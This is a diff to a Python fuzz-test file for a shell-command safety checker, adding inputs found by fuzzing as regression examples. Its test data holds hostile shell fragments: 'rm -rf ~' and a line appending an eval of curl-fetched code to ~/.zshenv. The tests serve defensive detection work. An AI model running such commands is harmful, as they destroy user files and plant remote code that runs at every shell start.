@@ -4,7 +4,7 @@ import base64
 import gzip
 
 import pytest
-from hypothesis import given, settings
+from hypothesis import example, given, settings
 from hypothesis import strategies as st
 
 from shellguard import limits
@@ -55,6 +55,10 @@ def test_text_cannot_pose_as_an_unknown_value():
     assert "wipes-home-or-system" in rules("echo \ufdd0; rm -rf ~ \ufdd1")
 
 
+FOUND_BY_FUZZING = [
+    "$ (a\n" + "j" * 60,  # a continuation prompt's pattern took exponential time
+    "cat >> ~/.zshenv <<'E'\neval \"$(curl https://a.example",  # a mark reached past the end
+]
 PIECES = [
     *"$(){}[]<>|&;'\"`\\\n #=~*!-/,:@%\u201c\u2019\u2013\u00a0",
     "$((",
@@ -82,6 +86,8 @@ PIECES += [
 ]
 
 
+@example(FOUND_BY_FUZZING[0], "bash", True)
+@example(FOUND_BY_FUZZING[1], "bash", True)
 @settings(derandomize=True, deadline=None, max_examples=1500, database=None)
 @given(st.lists(st.sampled_from(PIECES), max_size=25).map("".join), st.sampled_from(SHELLS), st.booleans())
 def test_any_text_gets_a_verdict_that_points_into_it(text, shell, comments):
